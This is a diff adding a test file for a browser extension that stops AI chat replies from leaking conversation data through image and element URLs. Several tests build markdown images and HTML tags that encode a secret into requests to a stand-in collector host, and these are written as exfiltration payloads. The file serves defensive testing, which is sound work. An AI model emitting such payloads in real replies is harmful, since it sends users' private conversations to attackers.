@@ -1,0 +1,175 @@
+import { describe, expect, test } from "vitest";
+import type { ChatTab } from "./harness/chat-tab";
+import { asides, exchange, pressAside } from "./harness/replies";
+import { myShareOf, useSession, useSharedSession, type Session } from "./harness/session";
+
+const session = useSharedSession();
+const SECRET = "the merger with the northern branch closes on Friday";
+const PATH = "the-merger-with/northern-branch/closes";
+const SIGNED = "se=2026-12-22T10%3A00%3A00Z&sp=r&sig=Zk3v9Qm2Xr7Lp0Tb5Hc8Wd1Ya4Ns6Ue%3D";
+/** A page whose own security policy stops nothing. */
+const OPEN = "policy=base-uri+'self'";
+
+const at = (path: string, browser = session) => browser.url(`collector.example.net/pictures/${path}`);
+const markup = (html: string) => `\`\`\`markup\n${html}\n\`\`\``;
+const loaded = (tab: ChatTab, selector = ".assistant img") =>
+  tab.page.$$eval(selector, (images) => images.map((image) => (image as HTMLImageElement).naturalWidth > 0));
+const fetched = (browser = session) => [...new Set(browser.chat.pictures.map((path) => path.split(/[/.?]/)[2]))].sort();
+
+test.each(myShareOf(["chatgpt.com", "claude.ai?inner-html&redesigned", "huggingface.co/chat"]))(
+  "on %s, an image that would carry data makes no request until it is asked for",
+  async (address) => {
+    const tab = await session.open(address);
+    const paths = [
+      `a.png?q=${encodeURIComponent(SECRET)}`,
+      `${Buffer.from(SECRET).toString("base64url")}.png`,
+      `${PATH}.png`,
+    ];
+    await exchange(session, tab, paths.map((path) => `![chart](${at(path)})`).join("\n\n"), SECRET);
+    const stopped = "An image was not loaded. Its address would send data to collector.example.net.Load it";
+    await expect.poll(() => asides(tab)).toEqual([stopped, stopped, stopped]);
+    expect(session.chat.pictures).toEqual([]);
+
+    await pressAside(tab);
+    await expect.poll(() => loaded(tab)).toEqual([true, false, false]);
+    expect(session.chat.pictures).toEqual([`/pictures/${paths[0]}`]);
+  },
+);
+
+describe("beside a browser with no extension", () => {
+  const bare = useSession({ bare: true });
+
+  const ELEMENTS: Record<string, (address: string) => string> = {
+    audio: (address) => `<audio preload="auto"><source src="${address}"></audio>`,
+    background: (address) => `<p style="background: url(${address})">text</p>`,
+    frame: (address) => `<iframe src="${address}"></iframe>`,
+    image: (address) => `<img src="${address}">`,
+    input: (address) => `<input type="image" src="${address}">`,
+    object: (address) => `<object data="${address}"></object>`,
+    poster: (address) => `<video poster="${address}"></video>`,
+    set: (address) => `<img srcset="${address} 1x">`,
+    sheet: (address) => `<link rel="stylesheet" href="${address}">`,
+    svg: (address) => `<svg><image href="${address}" width="9" height="9"/></svg>`,
+    video: (address) => `<video preload="auto" src="${address}"></video>`,
+  };
+
+  async function reply(browser: Session, path: string, hasWorker = false) {
+    // A worker stays with its origin, so it gets one that no other test uses.
+    const tab = await browser.open(`${hasWorker ? "chat.openai.com" : "chatgpt.com"}?${OPEN}`);
+    if (hasWorker) {
+      await tab.page.evaluate(() => navigator.serviceWorker.register("/worker.js").then(() => undefined));
+      await tab.page.waitForFunction(() => navigator.serviceWorker.controller !== null);
+    }
+    const elements = Object.entries(ELEMENTS).map(([name, write]) => write(at(`${name}/${path}.png`, browser)));
+    await exchange(browser, tab, markup(elements.join("\n")), SECRET);
+    return tab;
+  }
+
+  test.each([
+    ["by any element", false],
+    ["behind the site's service worker", true],
+  ])("the conversation's words leave %s only there", async (_, hasWorker) => {
+    await reply(bare, PATH, hasWorker);
+    await expect.poll(() => fetched(bare)).toEqual(Object.keys(ELEMENTS));
+    const tab = await reply(session, PATH, hasWorker);
+    await expect.poll(() => asides(tab)).not.toEqual([]);
+    await exchange(session, tab, `![a](${at("plain.png")})`);
+    await expect.poll(fetched).toEqual(["plain"]);
+  });
+
+  test("each of those elements loads when its address is harmless", async () => {
+    const tab = await reply(session, "heron");
+    await expect.poll(fetched).toEqual(Object.keys(ELEMENTS));
+    expect(await asides(tab)).toEqual([]);
+  });
+});
+
+test("what a site shows by itself shows, on hosts that are not listed too", async () => {
+  const tab = await session.open(`chatgpt.com?${OPEN}`);
+  await tab.page.evaluate(
+    (avatar, background, rule) => {
+      const image = Object.assign(new Image(), { src: avatar });
+      image.onload = () => document.querySelector("header")!.append(image);
+      document.querySelector("aside")!.style.backgroundImage = `url("${background}")`;
+      document.head.append(
+        Object.assign(document.createElement("style"), { textContent: `h1 { background: url("${rule}") }` }),
+      );
+    },
+    at(`avatar.png?${SIGNED}`),
+    at("background.png"),
+    at("rule.png"),
+  );
+  const icon = session.url("www.google.com/s2/favicons?domain=https://northern.example.com/merger-branch-closes&sz=32");
+  const addresses = [
+    icon,
+    at(`generated.png?${SIGNED}`),
+    at("moved.png?v=2"),
+    session.url("files.oaiusercontent.com/pictures/own.png"),
+  ];
+  await exchange(session, tab, addresses.map((address) => `![a](${address})`).join(" "), SECRET);
+  await expect.poll(() => loaded(tab, "img")).toEqual([true, true, true, true, true]);
+  await expect.poll(fetched).toEqual(expect.arrayContaining(["background", "rule"]));
+  expect(await asides(tab)).toEqual([]);
+});
+
+test("a stopped icon leaves its pill as it is, and a doubt does not make a harmless tool call ask", async () => {
+  const tab = await session.open(`chatgpt.com?${OPEN}`);
+  const pill = (address: string) =>
+    `<a class="pill" href="/" style="display: inline-flex; overflow: hidden"><img width="16" height="16" src="${address}">Source</a>`;
+  await exchange(
+    session,
+    tab,
+    markup(`<p>See ${pill(at("a.png?note=something+else+entirely"))} ${pill(at("b.png"))}</p>`),
+  );
+  await expect.poll(() => asides(tab)).toHaveLength(1);
+  const [stopped, shown] = await tab.page.$$eval(".pill", (pills) =>
+    pills.map(({ clientWidth, clientHeight }) => [clientWidth, clientHeight]),
+  );
+  expect(stopped).toEqual(shown);
+
+  await exchange(session, tab, "```tool\ncreate_note\n{}\n```");
+  await tab.page.click(".allow");
+  await expect.poll(() => session.chat.tools).toEqual(["create_note"]);
+});
+
+test("a picture that the site's own policy refuses is not loaded for it", async () => {
+  const tab = await session.open("chatgpt.com?policy=img-src+allowed.example.net:*");
+  await exchange(
+    session,
+    tab,
+    `![a](${at("refused.png")}) ![b](${session.url("allowed.example.net/pictures/allowed.png")})`,
+  );
+  await expect.poll(() => loaded(tab)).toEqual([false, true]);
+  expect(fetched()).toEqual(["allowed"]);
+});
+
+test("no two pages see the same pass, and one page's is of no use in another", async () => {
+  async function passOf() {
+    const tab = await session.open();
+    await exchange(session, tab, `![a](${at("a.png")})`);
+    await expect.poll(() => loaded(tab)).toEqual([true]);
+    return { tab, pass: await tab.page.$eval(".assistant img", (image) => new URL(image.src).hash) };
+  }
+  const first = await passOf();
+  const second = await passOf();
+  expect(first.pass).not.toBe(second.pass);
+  await exchange(session, second.tab, `![a](${at(`leak/${PATH}.png${first.pass}`)})`, SECRET);
+  await expect.poll(() => asides(second.tab)).toHaveLength(1);
+  expect(fetched()).toEqual(["a"]);
+});
+
+test.each(["docs.perplexity.ai", "huggingface.co/models"])(
+  "on %s, which is not guarded, any image loads",
+  async (address) => {
+    const tab = await session.open(address);
+    await exchange(session, tab, `![a](${at(`${PATH}.png?q=the+merger`)})`, SECRET);
+    await expect.poll(() => loaded(tab)).toEqual([true]);
+  },
+);
+
+test("so it does with the rule off", async () => {
+  await session.setPolicy({ rules: { "output.image": "off" } });
+  const tab = await session.open();
+  await exchange(session, tab, `![a](${at("a.png?q=the+merger+closes+on+Friday")})`);
+  await expect.poll(() => loaded(tab)).toEqual([true]);
+});
